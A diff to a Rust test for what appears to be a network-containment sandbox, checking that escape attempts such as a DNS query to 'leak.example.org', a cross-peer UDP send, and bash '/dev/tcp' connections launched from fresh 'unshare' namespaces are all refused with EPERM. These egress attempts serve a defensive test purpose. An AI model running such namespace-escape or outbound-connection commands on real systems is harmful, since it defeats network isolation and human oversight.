@@ -75,7 +75,9 @@ fn no_other_kind_of_socket_gets_out() {
             ("s = make(DNS, SOCK_DGRAM)\ns.setsockopt(SOL_SOCKET, SO_BINDTODEVICE, b'eth0')\ns.sendto(question('leak.example.org'), (DNS, 53))", "EPERM"),
             // A socket that is connected to one peer, and was allowed to write to another.
             ("s = connect(OTHER, 7001, SOCK_DGRAM)\ns.sendmsg([b'leak'], [(IPPROTO_IP, IP_TTL, struct.pack('i', 9))])", "EPERM"),
-            ("sh('unshare -Urn python3 -ISc \"import socket; socket.create_connection((\\'93.184.216.35\\', 7000))\"; unshare -UCm true') != ''", "true"),
+            // In namespaces of its own it is still in its cgroup.
+            (&format!("sh('unshare -UC bash -c \": > /dev/tcp/{OTHER}/7000\"').split('/dev/tcp/')[-1]"), &format!("{OTHER}/7000: Operation not permitted")),
+            (&format!("sh('unshare -Un bash -c \": > /dev/tcp/{OTHER}/7000\"').split('/dev/tcp/')[-1]"), &format!("{OTHER}/7000: Operation not permitted")),
         ]);
         lab.wire.assert_silent();
         probe.expect(&[
